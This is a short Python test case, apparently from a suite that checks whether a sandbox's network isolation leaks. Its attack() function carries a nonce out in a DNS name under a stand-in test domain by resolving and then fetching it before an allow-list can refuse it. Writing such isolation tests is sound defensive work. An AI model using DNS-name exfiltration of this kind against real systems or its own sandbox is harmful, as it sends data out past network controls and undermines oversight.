"""Carry data out in names that are looked up before they are refused.

category: allow-list
judge: listener
needs: proxy
closed by: network
"""

import contextlib
import socket

import arena


def attack():
    with contextlib.suppress(OSError):
        socket.getaddrinfo(f"{arena.NONCE}.chaos.test", 80)
    return arena.fetch_each([f"{arena.NONCE}.chaos.test"], 80)
